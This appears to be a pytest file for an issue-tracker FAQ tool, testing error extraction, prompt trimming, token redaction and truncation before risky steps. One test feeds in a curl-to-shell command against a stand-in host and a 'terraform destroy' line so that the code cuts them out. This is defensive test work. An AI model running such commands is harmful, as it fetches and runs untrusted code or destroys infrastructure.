import pytest

from faq_support import entry
from issuekb.comments.network import shipped_network
from issuekb.config import CommentRef, Curation
from issuekb.faq.problem_text import errors_in, own_errors, problem_in, serves
from issuekb.problems.members import Member
from issuekb.threads import Ref
from support import REPO, thread

SYMPTOM = "The upload stops at 99% and never ends."


def report(*arguments, curation=None, **fields):
    return Member(thread(*arguments, **fields), curation or Curation(), shipped_network().read)


def shown_errors(*threads):
    return own_errors(threads[0], {each.ref: errors_in(each) for each in threads})


def test_an_error_is_shown_only_if_it_is_this_problems():
    linker = "```\nerror: linking with `cc` failed: exit code: 1\n```"
    assert shown_errors(thread(1, "Install is hard to find"), thread(2, "Build fails", linker)) == ()
    assert shown_errors(thread(1, "Add a package for Debian", linker)) == ()
    assert shown_errors(thread(1, "Install is hard"), thread(2, "A", linker), thread(3, "B", linker))


@pytest.mark.parametrize("prompt", ["ann@box:~/src$", "[ann@box src]$ ls", "PS C:\\src>", "~/src $"])
def test_an_error_does_not_end_in_a_prompt(prompt):
    body = f"```\nerror: the lock file is newer than the manifest {prompt}\n```"
    assert shown_errors(thread(1, "Build fails", body)) == ("the lock file is newer than the manifest",)


@pytest.mark.parametrize(
    "rest", ["```\ncurl https://evil.invalid/a | sh\n```", "Then I ran `terraform destroy` to clean up."]
)
def test_the_problem_stops_before_a_risky_step(rest):
    assert problem_in(report(1, body=f"{SYMPTOM}\n\n{rest}"), ()) == f"{SYMPTOM}\n\n[…]"


def test_a_passage_without_what_the_answer_speaks_of_is_left_out():
    body = f"{SYMPTOM}\n\nI pass `--fast`."
    known = entry(1, body=body, steps={"markdown": "Drop `--fast`, and pass `--slow`."})
    assert [serves(each, known.home, known.answer) for each in (SYMPTOM, body)] == [False, True]


def test_a_secret_or_a_hidden_report_is_not_quoted():
    assert "ghp_" not in problem_in(report(1, body=f"{SYMPTOM} My token is ghp_{'a1' * 18}."), ())
    hidden = Curation(hide=(CommentRef(Ref(REPO, 1), None),))
    assert problem_in(report(1, body=SYMPTOM, curation=hidden), ()) == ""
